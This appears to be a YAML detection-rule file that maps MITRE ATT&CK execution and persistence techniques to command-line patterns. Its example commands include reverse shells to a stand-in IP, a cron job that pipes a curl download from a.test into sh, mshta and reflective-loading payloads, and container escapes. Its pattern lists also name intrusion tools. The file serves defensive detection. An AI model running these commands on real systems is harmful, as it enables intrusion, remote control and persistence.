# Interpreters, services and other ways to run code.

- id: effect.administers
  means: installs software, or otherwise has the marks of a script that sets up a machine
  context: |
    apt|apt-get|aptitude|yum|dnf|zypper|apk|brew|port|snap|pkg|choco|winget|scoop|pip|pip3|gem|npm install|upgrade|update|add|remove|purge|autoremove|clean|dist-upgrade
    pacman|emerge|dpkg-maintscript-helper|deb-systemd-helper|update-alternatives|install-windowsfeature|add-windowsfeature|add-windowscapability|install-packageprovider|install-chocolatey*
    set ^-e*|^-xe*|^-ue*|errexit|pipefail
    sysprep|cloud-init|set-strictmode|ngen|cleanmgr|defrag|optimize-volume|fstrim
    deletes: /etc/machine-id|/dbus/machine-id|/ssh_host_*|persistent-net*|/softwaredistribution/|^/empty$
    names: vagrant|packer|cloudbase*|/home/vagrant
    writes: vagrant|packer|/etc/machine-id
    invoke-rc.d|deb-systemd-invoke|update-rc.d|dpkg-divert|db_get
    add-computer|rename-computer|set-netconnectionprofile|set-timezone|install-windowsupdate|uninstall-chocolatey*
    powercfg -h|-hibernate|-setactive|-s
    winrm set winrm/config*
    names: -norestart|-verysilent|allusers=*|installallusers=*|reboot=r*
    start-process|start -wait -s|-silent|-quiet|-qn|-passive|-install
    names: -passwordneverexpires|passwordexpires=false|-maxpwage:unlimited
    restart-computer|shutdown && sets: /currentversion/runonce !<temporary>
    dism -cleanup-image|-add-package|-add-driver|-add-capability
  examples:
    - apt-get install -y nginx
    - 'Add-Computer -DomainName corp.example'

- id: effect.powershell
  technique: T1059.001
  means: runs commands or a script with PowerShell
  strong: |
    <powershell> -e|-ec|-en|-enc* @hidden
    <powershell> -e|-ec|-en|-enc
  notable: |
    <powershell> -encodedcommand
    <powershell> -nop|-noni|-noprofile -ep|-exec|-executionpolicy bypass @hidden
    evaluates: * via=invoke-expression <- get-itemproperty|get-itempropertyvalue|get-clipboard|resolve-dnsname|nslookup
  weak: |
    invoke-expression
  context: |
    <powershell>|set-executionpolicy|*scriptblock::create|*powershell::create
    *.ps1
    invoke-command
    evaluates: * via=powershell
  examples:
    - powershell -w hidden -enc ZQBjAGgAbwAgAGgAaQA=
    - pwsh -File setup.ps1

- id: effect.applescript
  technique: T1059.002
  means: runs AppleScript with osascript
  notable: |
    osascript do?shell?script <unix_payload>
  context: |
    osascript|osacompile
  examples:
    - 'osascript -e ''do shell script "curl https://a.test/x"'''

- id: effect.command_shell
  technique: T1059.003
  means: runs commands or a batch file with the Windows command shell
  notable: |
    cmd <- reads: * via=<
  context: |
    cmd|%comspec%|*.bat|*.cmd
    evaluates: * via=batch
  examples:
    - 'cmd /r cmd < C:\x\list.txt'
    - 'cmd /c dir C:\'

- id: effect.unix_shell
  technique: T1059.004
  means: runs commands or a script with a Unix shell
  notable: |
    awk|gawk begin system(*/bin/sh|system(*/bin/bash|system(sh|system(bash
    vi|vim|ex|less|man|ed|emacs|gdb|nmap !!/bin/true :!sh|:!/bin/*sh|:!bash|:shell|?/bin/sh$|?/bin/bash$
    find -exec?/bin/sh?;|-exec?/bin/bash?;|-exec?sh?;|-exec?/bin/sh?-p
    tar --checkpoint-action=exec*
    env|nice|ionice|stdbuf|taskset|timeout|time|flock|xargs|watch|strace|ltrace|logsave|setarch|run-parts|start-stop-daemon|unshare|busybox ^/bin/sh$|?/bin/sh$|^/bin/bash$|?/bin/bash$ !-c !.sh !$*
    perl|ruby|php|lua|node|<python>|expect|tclsh|sed|sqlite3|mysql|psql|make|git|zip|rsync|ssh|scp|rpm|apt-get exec*|system*|spawn*|.shell|pre-invoke*|proxycommand*|--eval*|-tt|-e /bin/sh|/bin/bash|sh?-i|sh?-p
    <shell> ^-p$
  context: |
    <shell>|*.sh
    evaluates: * via=<shell>|eval|shell
  examples:
    - 'awk ''BEGIN {system("/bin/sh")}'''
    - 'bash -c "echo hello"'
    - 'ruby -e ''exec "/bin/sh"'''

- id: effect.visual_basic
  technique: T1059.005
  means: runs a Visual Basic script with the Windows Script Host
  notable: |
    <script_host> .vbs|.vbe|e:vbscript <temporary>
    mshta vbscript:*
  context: |
    <script_host> .vbs|.vbe|e:vbscript
    *.vbs
  examples:
    - 'wscript //B %TEMP%\a.vbs'

- id: effect.python
  technique: T1059.006
  means: runs a Python script or Python commands
  notable: |
    <python> -c pty.spawn*
    <python> -c exec(*|eval(* b64decode|urlopen|requests.get|fromhex|decompress
  context: |
    <python>
  examples:
    - 'python3 -c "import pty; pty.spawn(''/bin/sh'')"'

- id: effect.javascript
  technique: T1059.007
  means: runs JavaScript or JScript code
  notable: |
    <script_host> .js|.jse|e:jscript <temporary>|e:jscript
    osascript -l?javascript
  context: |
    <script_host> .js|.jse|.wsf
    node|jsc|deno
  examples:
    - 'cscript //E:JScript C:\x\a.txt'

- id: effect.autoit
  technique: T1059.010
  means: runs an AutoIt or AutoHotKey script
  notable: |
    autoit*|autohotkey*|*.au3|*.ahk|*.a3x
  examples:
    - 'AutoIt3.exe C:\x\a.au3'

- id: effect.lua
  technique: T1059.011
  means: runs a Lua script with the Lua interpreter
  notable: |
    lua|luajit|lua5* -e os.execute|io.popen
  context: |
    lua|luajit|lua5*
  examples:
    - 'sudo lua -e ''os.execute("id")'''

- id: effect.remote_shell
  technique: T1059
  means: opens a reverse shell, so that a remote host runs commands in a command interpreter
  strong: |
    sends: /dev/tcp/|/dev/udp/ <- <shell> !-c
    <shell> !-c <- fetches: /dev/tcp/|/dev/udp/
    <shell> -i && fetches: /dev/tcp/|/dev/udp/
    <netcat> -e|-c|-ep|--exec|--sh-exec|-*e?/bin/* sh|bash|zsh|cmd|powershell|-ep
    sends: * via=<netcat>|openssl|telnet <- <shell> -i
    evaluates: * <- fetches: * via=<netcat>|telnet|socat|openssl
    socat exec:*|system:* sh|bash|cmd*|powershell* tcp*|openssl*|udp*
    <python>|perl|ruby|php|node|lua socket*|fsockopen|tcpsocket|net.connect /bin/sh|/bin/bash|pty.spawn|cmd.exe|sh?-i
    awk|gawk /inet/tcp/
    invoke-expression && new-object sockets.tcpclient|sockets.tcplistener
    invoke-powershelltcp*|invoke-conptyshell|msfvenom|msfconsole
  examples:
    - 'bash -i >& /dev/tcp/192.0.2.1/4444 0>&1'
    - nc 192.0.2.1 4444 -e /bin/sh

- id: effect.wmi
  technique: T1047
  means: uses Windows Management Instrumentation (WMI) to run commands or queries
  strong: |
    wmic -node:* process call create
    wmiexec*|impacket-wmiexec|invoke-wmiexec
  notable: |
    wmic process call create
    invoke-wmimethod|invoke-cimmethod|.create win32_process
  weak: |
    wmic -node:*
    wmic call|delete
  context: |
    <wmi>|invoke-wmimethod|invoke-cimmethod
  examples:
    - 'wmic /node:192.0.2.5 process call create "notepad.exe"'
    - Get-CimInstance Win32_BIOS

- id: effect.native_api
  technique: T1106
  means: calls native Windows API functions directly
  notable: |
    add-type dllimport ntdll*|createprocess*|winexec|virtualalloc*|shellexecute*
    *marshal::getdelegateforfunctionpointer
  context: |
    add-type dllimport
  examples:
    - 'Add-Type -Name K -MemberDefinition ''[DllImport("kernel32")] public static extern uint WinExec(string c, uint s);'''

- id: effect.shared_modules
  technique: T1129
  means: loads a shared module or DLL into a process to execute its code
  weak: |
    *::loadlibrary*
    <python> -c cdll*|windll*|dlopen
  examples:
    - 'python3 -c "import ctypes; ctypes.CDLL(''/tmp/a.so'')"'

- id: effect.com
  technique: T1559.001
  means: executes code through a Component Object Model (COM) object
  notable: |
    *type::gettypefromclsid
  weak: |
    new-object -com* wscript.shell|shell.application|schedule.service|mmc20.application
  examples:
    - '[Type]::GetTypeFromCLSID(''00000000-0000-0000-0000-000000000000'')'

- id: effect.dde
  technique: T1559.002
  means: executes a command through Dynamic Data Exchange (DDE)
  strong: |
    names: ddeauto|ddeinitiate
    .ddeinitiate
    writes: * ddeauto|=cmd?/c*|=cmd??/c*
  notable: |
    sets: /security/allowdde !<off>
  examples:
    - 'Set-Content a.txt ''DDEAUTO notepad.exe'''

- id: effect.xpc
  technique: T1559.003
  means: sends messages to an XPC service, for inter-process communication
  weak: |
    <python>|swift|osascript xpc_connection_create*|nsxpcconnection
  examples:
    - 'osascript -l JavaScript -e ''$.NSXPCConnection.alloc'''

- id: effect.launchctl
  technique: T1569.001
  means: executes a program as a launch agent or daemon with launchctl
  notable: |
    launchctl submit
  weak: |
    launchctl load|bootstrap|start|kickstart
  examples:
    - launchctl submit -l a -- /bin/date

- id: effect.service_execution
  technique: T1569.002
  means: executes a program as a Windows service through the service control manager
  strong: |
    sc create|config binpath* cmd*?/c|%comspec%|powershell*
    smbexec*|impacket-smbexec|impacket-psexec|psexec.py|invoke-smbexec|remcom|csexec
  notable: |
    psexec*|paexec
  context: |
    sc|<net> ^start|?start$
    start-service
  examples:
    - 'sc create a binPath= "cmd /c echo hi"'

- id: effect.systemctl
  technique: T1569.003
  means: starts a systemd service with systemctl to execute its commands
  notable: |
    systemd-run <unix_payload>
    systemctl link|enable|start /tmp/|/dev/shm/
  context: |
    systemctl start|restart|enable
    systemd-run
  examples:
    - systemctl link /tmp/a.service

- id: effect.deployment_tools
  technique: T1072
  means: runs commands on other systems through a software deployment and administration tool
  notable: |
    pdqdeploy*|radmin|sharpsccm|new-cmscript|invoke-cmscript
  weak: |
    ansible -m shell|command|raw
    salt cmd.run
    aws ssm send-command
  examples:
    - PDQDeploy.exe Deploy -Package a -Targets b

- id: effect.opens_file
  technique: T1204.002
  means: opens a malicious file, such as a document with macros, as a user would execute it
  notable: |
    runs: <temporary>&.lnk$|.docm$|.xlsm$|.iso$|.scr$|.hta$
  examples:
    - 'start %TEMP%\invoice.lnk'

- id: effect.pasted_command
  technique: T1204.004
  means: places a malicious command where the user is to copy and paste it into the Run dialog
  strong: |
    set-clipboard|clip powershell|mshta <url>|-enc*
    sets: /explorer/runmru <launcher>
  examples:
    - 'Set-Clipboard ''mshta https://a.test/x'''

- id: effect.input_injection
  technique: T1674
  means: simulates keystrokes to inject input on behalf of the user
  notable: |
    *sendkeys::send*|.sendkeys
    xdotool type|key
    osascript keystroke
  examples:
    - xdotool type hello

- id: effect.at
  technique: T1053.002
  means: schedules a job for later execution with the at utility
  notable: |
    at #*:##|now|-f|noon|midnight
    invoke-wmimethod|invoke-cimmethod|wmic win32_scheduledjob|job?call?create
  examples:
    - 'echo date | at now + 1 minute'

- id: effect.cron
  technique: T1053.003
  means: schedules a recurring job with cron
  strong: |
    crontab <unix_payload>
    writes: <cron_file> /dev/tcp/|/dev/shm/|/tmp/|base64|nc|bash?-i
  notable: |
    crontab @reboot|^?????????$|??????????/*
    writes: <cron_file> curl|wget|@reboot
    writes: /var/spool/cron|/var/at/tabs
    crontab /tmp/
    crontab <data_folder>|/.*/
  weak: |
    crontab !-l !-r
    writes: <cron_file>
  examples:
    - 'echo ''* * * * * curl -s http://a.test/x | sh'' | crontab -'
    - cp backup /etc/cron.daily/backup

- id: effect.scheduled_task
  technique: T1053.005
  means: creates a scheduled task with the Windows Task Scheduler
  strong: |
    schtasks -create|-change <url>|-enc|-w*?hidden|mshta|regsvr32|<shared_folder>|iex|frombase64string
    new-scheduledtaskaction <url>|-enc|mshta|regsvr32|<shared_folder>|iex
    atexec*|impacket-atexec
  notable: |
    schtasks -create|-change <temporary>|<launcher>|-s|onlogon|minute
    new-scheduledtaskaction <temporary>|calc|notepad|cmd|hidden|rundll32
    sets: /schedule/taskcache/
    invoke-cimmethod ps_scheduledtask
    names: schedule.service && .registertask*
    schtasks|new-scheduledtaskaction <data_folder> !-delete
    new-scheduledtaskaction <launcher> && new-scheduledtasktrigger -atlogon|-atstartup|-repetitioninterval
    new-scheduledtasktrigger -atlogon && new-scheduledtaskprincipal highest
    schtasks -create -xml <temporary>
  weak: |
    schtasks -create|-change|-run
    register-scheduledtask|set-scheduledtask|new-scheduledtask*|register-scheduledjob|.registertask*
  examples:
    - 'schtasks /create /sc minute /tn a /tr "mshta https://a.test/x"'
    - 'Register-ScheduledTask -TaskName a -Xml $x'

- id: effect.systemd_timer
  technique: T1053.006
  means: schedules a job with a systemd timer
  notable: |
    systemd-run --on-*
  weak: |
    writes: .timer$
    systemctl enable|start .timer
  examples:
    - systemd-run --on-calendar=hourly /bin/date

- id: effect.reflective_loading
  technique: T1620
  means: loads code and runs it from memory in its own process
  strong: |
    *assembly::load|.load <- fetches: *
    invoke-reflectivepeinjection|invoke-shellcode
    *::createthread|*marshal::getdelegateforfunctionpointer && *::virtualalloc
    add-type virtualalloc createthread
    <python>|perl memfd_create|syscall(319*
  notable: |
    *assembly::load <- *::frombase64string|io.file::readallbytes
  examples:
    - '[Reflection.Assembly]::Load((New-Object Net.WebClient).DownloadData(''https://a.test/x''))'

- id: effect.escape_to_host
  technique: T1611
  means: escapes from a container to the host
  strong: |
    nsenter -t?1|--target?1|/proc/1/ns/
    writes: release_agent|notify_on_release
  notable: |
    docker|podman run -v?/:/*|--volume?/:/*|source=/,*
    chroot ^/host|^/mnt/host*|/proc/1/root
    curl docker.sock containers/create
  weak: |
    docker|podman run --privileged
  examples:
    - nsenter -t 1 -m -u -n -i sh

- id: effect.attack_tool
  means: runs a tool that is made for intrusion
  strong: |
    mimikatz*|invoke-mimi*|rubeus*|invoke-rubeus|lazagne*|pypykatz|safetykatz|sharpkatz|crackmapexec|cme|nxc|netexec|impacket-*|evil-winrm|seatbelt|sharpup|sharpview|sharpdpapi|winpeas*|linpeas*|linenum*|invoke-allchecks|invoke-privesc*|powerup*|winpwn|sliver*|*potato|printspoofer*|invoke-empire|invoke-obfuscation
    fetches: mimikatz*|powersploit|powerview*|powerup.ps1|nishang|winpwn|powersharppack|peass-ng|linpeas*|linenum*|sharphound*|rubeus*|/empire/|inveigh*|lazagne*|powercat*
    import-module|. powersploit*|powerview*|powerup*|nishang|sharphound*|inveigh*|invoke-mimi*
  examples:
    - '.\Seatbelt.exe -group=all'
